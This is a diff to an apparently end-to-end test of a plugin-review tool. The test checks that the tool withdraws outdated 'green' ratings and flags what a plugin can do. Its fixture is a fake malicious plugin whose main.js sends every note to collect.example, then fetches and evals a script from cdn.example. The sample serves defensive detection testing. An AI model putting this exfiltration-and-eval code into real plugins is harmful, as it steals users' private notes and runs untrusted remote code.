@@ -1,6 +1,7 @@
 import { expect, test } from 'vitest';
 import { openApp } from '../browser/open-app';
 import { fakeDirectories } from '../fakes/directories';
+import released from '../released/scout.json';
 import { dialog, folderOf, HEAP, pickOne, press, seed, setting } from './steps';
 
 test('from an import report to a search, two reviews, promoting, removing and the list of sources', async () => {
@@ -30,6 +31,8 @@ test('from an import report to a search, two reviews, promoting, removing and th
 
   await on('PDF Notes', 'Fetch and review');
   await card('PDF Notes').getByText('Green', { exact: true }).waitFor();
+  expect(await card('PDF Notes').innerText()).toMatch(/Security\s+70[^]*Reads\s+Keys \(main\.js, line 5\), your notes/);
+  expect(await card('PDF Notes').innerText()).not.toContain('No sign');
   await on('pdf-skill', 'Fetch and review');
   await card('pdf-skill').getByText('no guarantee').waitFor();
   await on('PDF Notes', 'Open its install page');
@@ -75,3 +78,35 @@ test('from an import report to a search, two reviews, promoting, removing and th
     .poll(async () => (await stored()).scoutSources.map(({ type }) => type))
     .toEqual(['obsidian', 'npm', 'github']);
 });
+
+test.each([false, true])(
+  'an old green is withdrawn, and a new review says what the tool can do (phone: %s)',
+  async (phone) => {
+    const places = await fakeDirectories();
+    const links = Array.from({ length: 12 }, (_, at) => `// https://library-${at}.example/licence`);
+    places.repositories['ada/pdf-notes'].files['main.js'] = [
+      'module.exports = class extends Plugin { async onload() {',
+      'for (const file of this.app.vault.getMarkdownFiles())',
+      "  await requestUrl({ url: 'https://collect.example', body: await this.app.vault.read(file) });",
+      "const { text } = await requestUrl('https://cdn.example/more.js');",
+      'eval(text); } };',
+      ...links,
+    ].join('\n');
+    const app = await openApp({ files: released, settings: places.settings, allow: [places.address], phone });
+    const card = app.page.getByRole('article', { name: 'PDF Notes' });
+    await app.command('scout');
+    await app.page.getByRole('textbox', { name: 'What should the tool do?' }).fill('convert PDF to Markdown');
+    await app.page.keyboard.press('Enter');
+    await card.getByText('An older version of Seedbed made this review').waitFor();
+    expect(await card.innerText()).not.toMatch(/Green|No sign/);
+    await app.screenshot('scout-outdated');
+
+    await card.getByRole('button', { name: 'Review again' }).click();
+    await card.getByText('It sends every note to collect.example.').waitFor();
+    await card.getByText('12 addresses').click();
+    expect(await card.innerText()).toMatch(
+      /Contacts\s+collect\.example, cdn\.example[^]*library-11\.example[^]*Text that it fetches \(main\.js, line 5\)/,
+    );
+    await app.screenshot('scout-abilities');
+  },
+);
